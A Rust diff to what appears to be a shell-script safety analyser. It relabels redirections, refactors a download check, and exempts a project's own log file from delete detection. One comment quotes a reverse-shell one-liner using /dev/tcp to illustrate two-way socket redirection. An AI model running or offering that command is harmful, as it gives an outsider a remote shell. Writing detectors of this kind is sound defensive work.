@@ -17,12 +17,14 @@ use crate::value::{ANY, Value};
 use crate::walk::Walk;
 use crate::{disk, wildcard};
 
+const REDIRECTION: &str = "a redirection";
+
 impl Walk<'_> {
     /// Walks `text` in this shell, as `eval` does.
     pub fn eval(&mut self, text: &Value) {
         if text.text.contains(ANY) {
-            if text.origin.download {
-                return self.named(Verb::RunDownload, &self.by.clone());
+            if self.runs_download(text) {
+                return;
             }
             if text.origin.setup {
                 return self.execute();
@@ -169,7 +171,7 @@ impl Walk<'_> {
         match redirect {
             Redirect::Input { from, stdin } => {
                 for file in self.expand(from) {
-                    self.begin("<");
+                    self.begin(REDIRECTION);
                     let content =
                         if self.socket(&file) { self.download() } else { self.read(&file) };
                     if *stdin {
@@ -186,7 +188,7 @@ impl Walk<'_> {
             &Redirect::Output { ref to, stdout, append } => {
                 for file in self.expand(to) {
                     // A connection goes both ways, as in `sh >& /dev/tcp/host/80 0>&1`.
-                    self.begin(">");
+                    self.begin(REDIRECTION);
                     if self.socket(&file) && self.input.is_none() {
                         self.input = Some(Rc::new(self.download()));
                     }
@@ -207,7 +209,7 @@ impl Walk<'_> {
     }
 
     fn fill(&mut self, sink: &Sink, output: &Value) {
-        self.begin(if sink.append { ">>" } else { ">" });
+        self.begin(REDIRECTION);
         self.flow = output.origin.clone();
         if self.socket(&sink.file) {
             return;
@@ -217,13 +219,19 @@ impl Walk<'_> {
             if self.disk.kind(&path) == Kind::File && !disk::is_stream(&path) {
                 if sink.append {
                     content = self.disk.written(&path).cloned().unwrap_or_else(Value::unknown);
-                } else if sink.stdout && output.text.trim().is_empty() {
+                } else if sink.stdout && output.text.trim().is_empty() && !self.is_own_log(&path) {
                     self.touch_path(Verb::Delete, &path);
                 }
             }
             content.push(output);
             self.store(&path, sink.stdout.then_some(&content));
         }
+    }
+
+    /// Emptying the project's log is how a run is started afresh, and a snapshot keeps the old one.
+    fn is_own_log(&self, path: &str) -> bool {
+        let project = disk::join(&self.disk.resolve(self.context.cwd, true), "");
+        path.ends_with(".log") && path.starts_with(&project) && project != "/"
     }
 
     fn form(&mut self, form: &Form) {
